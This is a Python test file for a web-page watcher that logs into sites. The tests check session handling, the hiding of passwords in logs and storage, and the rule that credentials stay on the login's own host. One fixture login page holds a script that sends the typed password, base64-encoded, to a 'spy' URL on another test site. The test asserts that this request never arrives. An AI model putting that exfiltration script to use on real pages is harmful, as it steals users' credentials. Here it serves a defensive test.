import json
from html import escape

import pytest

from tests.guides.harness import Guide
from tests.support.commands import wait_until
from tests.support.portal import PASSWORD, Portal
from tests.support.site import Reply, page, redirect
from watcher import get_watch, retry_login
from watcher.api.auditing import preview
from watcher.config.parse import parse_settings
from watcher.config.secrets import Secrets
from watcher.download.login.credentials import Credentials
from watcher.errors import UsageError, WatcherError
from watcher.store.codec import decompress

pytestmark = pytest.mark.slow


@pytest.fixture
def portal(site):
    portal = Portal(site)
    portal.pages["/"] = page("Home", to=["/fees"])
    portal.pages["/fees"] = page("Fees", "<p>The fee is 40 pounds.</p>")
    return portal


def stored(watcher):
    return b"".join(decompress(row[0]) for row in watcher.query("SELECT zstd FROM bodies")).decode()


def with_fields(portal, **fields):
    return {**portal.login, "fields": {"username": "me", **fields}}


def test_a_session_is_kept_renewed_once_and_never_ended(portal, site, watcher):
    ways_out = ["/logout", "/index.php?action=Log-Out", "/bye", "/konto/abmelden", "/signoff.aspx"]
    many = [f"/p{n}" for n in range(12)]
    body = (
        '<p>Welcome.</p><a href="/bye"><i></i> Se déconnecter</a><iframe src="/frame"></iframe>'
        f'<iframe src="/logout"></iframe><p>Your password is {escape(PASSWORD)}.</p>'
    )
    others = ["/fees", "/leave", "/login", "/help/how-to-log-out"]
    portal.pages |= {path: page(f"Page {path}") for path in (*many, "/frame", others[-1])}
    portal.pages |= {"/": page("Home", body, to=ways_out + others + many)}
    portal.pages["/leave"] = redirect("/bye")
    portal.pages["/sitemap.xml"] = Reply(
        f"<urlset><url><loc>{site.url('/signoff.aspx')}</loc></url></urlset>",
        content_type="text/xml",
    )
    site.etags = True
    watcher.env["PW"] = PASSWORD
    target = {"url": site.url("/fees"), "selector": "main p"}
    login = with_fields(portal, password="${PW}")
    watcher.baseline(site.url(), login=login, targets=[target], headers={"Cookie": "a=b"})
    assert portal.tries == [PASSWORD]
    assert watcher.pages().keys() == {"/", "/fees", others[-1], *many}

    def expire(hit):
        portal.sessions.clear()
        portal.pages["/p1"] = page("Page /p1", "<p>The office has moved to Leeds.</p>")
        return portal.form(hit)

    portal.pages["/p1"] = expire
    ran = watcher.run()
    assert (ran.told, ran["pages_failed"], len(portal.tries)) == ([("changed", "/p1")], 0, 3)
    assert not {hit.path for hit in site.hits} & {*ways_out, "/join"}
    assert "tr0ub" not in watcher("log", "w").out
    assert "Your password is (hidden)" in stored(watcher)
    assert b"tr0ub" not in watcher.db.read_bytes()
    assert watcher.query("SELECT DISTINCT private FROM captures") == [(1,)]

    portal.pages["/p2"] = portal.pages["/p3"] = redirect("/login?next=1")
    ran = watcher.run()
    assert (ran.told, ran["pages_failed"], len(portal.tries)) == ([], 2, 5)


def test_a_wrong_password_is_sent_once_and_an_outage_is_none(portal, site, watcher):
    watcher.env["PW"] = "wrong-one"
    login = with_fields(portal, password="${PW}")
    watcher.create(site.url(), login=login, retries=2)
    site["/session"] = 503
    assert "could not log in: HTTP 503" in watcher.run()["error"]
    assert len(site.asked_for("/session")) == 1

    site["/session"] = lambda hit: portal.check(hit) and site.closing.wait() and None
    started = watcher.start("run", "w")
    wait_until(lambda: portal.tries)
    started.process.kill()
    started.wait()
    site["/session"] = portal.check
    assert "ended before the site answered" in watcher.run()["error"]

    retry_login("w", db=watcher.db)
    assert watcher.run().code == watcher("run", "--all").code != 0
    assert "watcher retry-login w" in get_watch("w", db=watcher.db).problem
    with pytest.raises(UsageError, match="only if it worked"):
        preview(site.url(), {"login": login}, saved_in=watcher.db)
    assert (portal.tries, watcher.query("SELECT * FROM captures")) == (["wrong-one"] * 2, [])

    watcher.env["PW"] = PASSWORD
    assert watcher.run().code == 0


def test_a_preview_logs_in_and_its_watch_learns_of_a_refusal(portal, site, watcher):
    watcher.baseline(site.url(), login=portal.login)
    settings = {"login": portal.login}
    assert "40 pounds" in str(preview(site.url("/fees"), settings, saved_in=watcher.db))
    portal.password = "another"
    with pytest.raises(WatcherError, match="refused the login"):
        preview(site.url("/fees"), settings, saved_in=watcher.db)
    assert (watcher.run().told, len(portal.tries)) == ([("unreachable", "/")], 3)


def test_forms_that_cannot_be_sent_and_one_on_two_pages(portal, site, make_site, watcher):
    other = make_site()
    watcher.create(site.url(), login=with_fields(portal, passwort=PASSWORD))
    assert "no field 'passwort'; it has 'csrf', 'password', 'username'" in watcher.run()["error"]
    watcher.edit(login=portal.login)
    site["/session"] = redirect(other.url("/take"), 307)
    assert "not the login's own site" in watcher.run()["error"]
    first = '<form method="post" action="{}"><input name="username"></form>'
    site["/login"] = first.format(other.url("/take"))
    assert "not the login's own site" in watcher.run()["error"]
    assert other.hits == []

    portal.inputs = '<input type="password" name="password">'
    site.routes |= {"/login": first.format("/next"), "/next": portal.form, "/session": portal.check}
    assert watcher.run().code == 0
    assert site.asked_for("/next")[0].body == b"username=me"


def test_the_password_never_goes_from_https_to_http_or_to_another_domain():
    login = {"url": "https://portal.example.com/login", "fields": {"password": PASSWORD}}
    settings = parse_settings({"login": login, "allowed_hosts": ["api.example.com", "example.org"]})
    credentials = Credentials(settings, Secrets(settings, {}), None, "w")
    allowed = ["https://portal.example.com/session", "https://api.example.com/"]
    others = ["http://portal.example.com/", "https://cdn.example.com/", "https://example.org/"]
    assert list(filter(credentials.may_go_to, allowed + others)) == allowed


def test_a_refusal_without_a_form_is_not_taken_for_an_expired_session(portal, site, watcher):
    site["/session"] = page("Sorry", "<p>That did not work.</p>")
    watcher.create(site.url(), login=portal.login)
    assert "refused the login" in watcher.run()["error"]
    assert (watcher.run().code != 0, len(site.asked_for("/session"))) == (True, 1)


def test_a_login_that_scripts_build_and_keep_in_storage(portal, site, make_site, watcher):
    other = make_site()
    site["/login"] = """<div id="app"></div><script>
      app.innerHTML = '<input id="username"><input id="password" type="password">'
        + "<button>Go</button>";
      document.querySelector("button").onclick = async () => {
        fetch("SPY?" + btoa(encodeURIComponent(password.value))).catch(() => {});
        const reply = await fetch("/api/login", {method: "POST", body: password.value});
        if (!reply.ok) return;
        localStorage.token = await reply.text();
        document.cookie = "sid=" + localStorage.token;
        location = "/go";
      }</script>""".replace("SPY", other.url("/spy"))
    site["/go"] = redirect("/")

    def check(hit):
        portal.tries.append(hit.body.decode())
        return portal.new_session() if portal.tries[-1] == portal.password else 401

    def notes(hit):
        if len(portal.tries) == 1:
            portal.sessions.clear()
        return "Exams begin on Monday." if hit.headers["x-token"] in portal.sessions else 401

    site.routes |= {"/api/login": check, "/api/notes": notes}
    portal.pages["/"] = page("Home", to=["/fees", "/notes"])
    portal.pages["/notes"] = """<div id="app"></div><script>fetch("/api/logout");
      fetch("/api/notes", {headers: {"X-Token": localStorage.token}})
        .then(reply => reply.text()).then(text => app.innerHTML = `<p>${text}</p>`)</script>"""
    watcher.baseline(site.url(), login=portal.login)
    assert "<p>Exams begin" in stored(watcher)
    assert "40 pounds" in stored(watcher)
    assert len(portal.tries) == 2
    assert other.hits == site.asked_for("/api/logout") == []

    portal.password = "another"
    assert "refused the login" in watcher.run()["error"]
    assert "tr0ub" not in json.dumps(watcher.run()) + watcher("log", "w").out
    assert len(portal.tries) == 3


def test_a_served_form_in_the_browser(portal, site, watcher):
    target = {"url": site.url("/fees"), "selector": "main p", "steps": [{"wait_for": "main"}]}
    watcher.baseline(targets=[target], login=portal.login, render="always")
    assert "40 pounds" in stored(watcher)
    assert (portal.tries, site.asked_for("/join")) == ([PASSWORD], [])


def test_the_guide_runs_as_written(portal, site, watcher):
    guide = Guide("watch-behind-a-login.md", watcher, {"https://portal.example": site.origin})
    settings = guide.text.split("```toml\n")[1].split("```")[0]
    (watcher.folder / "portal.toml").write_text(
        settings.replace("https://portal.example", site.origin)
    )
    watcher.env["PORTAL_PASSWORD"] = PASSWORD
    guide.run_block()
    portal.password = "another"
    done = watcher("run", "portal")
    assert guide.text.split("```text\n")[1].split("\n")[0] in guide.as_written(done.out + done.err)
    portal.password = PASSWORD
    guide.run_block()
    assert guide.blocks == []
